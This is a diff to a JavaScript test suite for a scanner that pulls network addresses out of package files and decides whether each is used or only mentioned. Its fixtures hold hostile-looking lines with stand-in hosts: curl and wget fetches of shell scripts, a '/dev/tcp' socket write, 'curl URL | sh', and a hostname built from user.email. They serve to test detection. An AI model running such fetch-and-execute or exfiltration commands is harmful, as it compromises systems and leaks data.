@@ -28,6 +28,8 @@ describe("finding addresses", () => {
       expect.arrayContaining(["a.example/x", "b.example/y"]),
     ],
     ["a.js", 'window.top = logger.info; user.email; require("./run.sh"); "index.js"; "1.2.3"', []],
+    ["a.js", "`${event.data} ${f({ a: `${params.host}` }, opts.host)}.bad.example`; user.email", ["bad.example"]],
+    ["a.py", 'f"{user.email}.bad.example"', ["bad.example"]],
     ["a.json", '{"u":"https:\\/\\/bad.example\\/p"}', ["bad.example/p"]],
     ["a.sh", "x=$(curl bad.example/p.sh);wget https://bad.example/q;ls", ["bad.example/p.sh", "bad.example/q"]],
     ["a.sh", "echo >/dev/tcp/203.0.113.9/80", ["203.0.113.9/80"]],
@@ -72,6 +74,7 @@ describe("used or mentioned", () => {
     ["pkg-1.0.dist-info/METADATA", `fetch("${URL}")`],
     ["a.js", `go(); // fetch("${URL}")`],
     ["a.js", `/*\n was ${URL}\n*/`],
+    ["a.js", `\`\${x ? \`'\` : "\`"}\`;\n// ${URL}`],
     ["a.js.map", `{"sourcesContent":["// ${URL}"]}`],
     ["a.py", `go()  # ${URL}`],
     ["a.py", `def f():\n    """Blocks\n    ${URL}\n    """`],
@@ -107,6 +110,14 @@ describe("used or mentioned", () => {
     [`const BLOCKLIST = ["bad.example"];`, "mentioned"],
     [`x = bad.example;`, "mentioned"],
   ])("a lone file, %s: %s", (text, expected) => expect(usage(text)).toBe(expected));
+
+  test("a name that is more likely a file than a host is no use, unless it is in a URL", () => {
+    const { addresses } = tracesOf({ "a.js": 'run("install.sh"); get("https://install.sh/x");' });
+    expect(addresses.map(([address, , , used]) => [address, used])).toEqual([
+      ["install.sh", 0],
+      ["install.sh/x", 1],
+    ]);
+  });
 
   test("a lone file's name cannot turn a use into a mention", () => {
     const members = [member("README.md", `curl ${URL} | sh`)];
